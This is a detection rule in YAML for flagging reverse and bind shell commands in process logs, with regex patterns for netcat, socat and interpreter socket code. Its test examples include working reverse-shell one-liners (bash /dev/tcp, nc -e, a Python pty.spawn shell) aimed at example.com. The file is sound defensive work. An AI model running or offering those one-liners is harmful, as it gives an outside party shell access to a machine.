title: Reverse or bind shell
id: b48397b9-3e2b-577a-b48b-03a56433016d
name: reverse-shell
status: stable
description: The command gives another machine a shell on this one.
author: Hooktrail
tags:
  - attack.command-and-control
  - attack.t1059
  - attack.t1071
level: critical
kind: remote-access
sign: reverse-shell
logsource:
  category: process_creation
detection:
  selection_words:
    Words|re:
      - '^(nc|ncat|netcat|nc\.\w+) (.* )?(-[a-z]*[ec]|--(sh-)?exec) \S*(sh|cmd|cmd\.exe|powershell\S*)(_\S*)? '
      - '^socat .*(exec|system):\S*(sh|cmd)'
      - '^ztcp [^-l]|^powercat '
  selection_socket:
    Words|re: '^(ba|z|da|k|a|c|tc)?sh ((-i|-l|-p) )*$'
    Hosts|exists: true
  selection_piped:
    Words|re: '^(nc|ncat|netcat|telnet|openssl s_client) '
    FedBy|re: '^(ba|z|da|k|a|c|tc)?sh (-i )?$'
  selection_fed:
    Words|re: '^(ba|z|da|k|a|c|tc)?sh (-i )?$'
    FedBy|re: '^(nc|ncat|netcat|telnet|openssl s_client) '
  selection_code:
    Words|re: '^((python[23]?|perl|ruby|node|php|lua|deno|bun|osascript|pwsh|powershell)|g?awk) '
    Text|re:
      - '(?is)(\bconnect\(|create_?connection|\.accept\(|fsockopen|tcpsocket|socket::inet|/inet/tcp|tcpclient).*(dup2|pty\.spawn|(exec\w*|spawn|system|call|popen|proc_open|run)\(\[?[''"](/bin/)?((ba)?sh( -i| <|[''"] *[)\]]|[''"], ?[''"]-i)|cmd\.exe)|\|& *getline|\biex\b|(popen|system|getoutput|check_output|run)\(\w+\.recv)'
      - '(?is)spawn\(.(/bin/)?(ba)?sh[''"].*(net\.|socket)'
  selection_command:
    Words|re: '^(nc|ncat|netcat) (.* )?-e \S+ '
  condition: 1 of selection_*
examples:
  match:
    - 'bash -i >& /dev/tcp/example.com/4444 0>&1'
    - 'nc -e /bin/sh example.com 4444'
    - 'cat /tmp/f | sh -i 2>&1 | nc example.com 4444 > /tmp/f'
    - 'python3 -c ''import socket,os,pty;s=socket.socket();s.connect(("example.com",1));os.dup2(s.fileno(),0);pty.spawn("sh")'''
  no-match:
    - 'nc -z localhost 5432'
    - 'python3 -c ''import socket; print(socket.gethostname())'''
    - 'python3 -c "import socket,subprocess;socket.create_connection((''db'',1));subprocess.Popen([''make''])"'
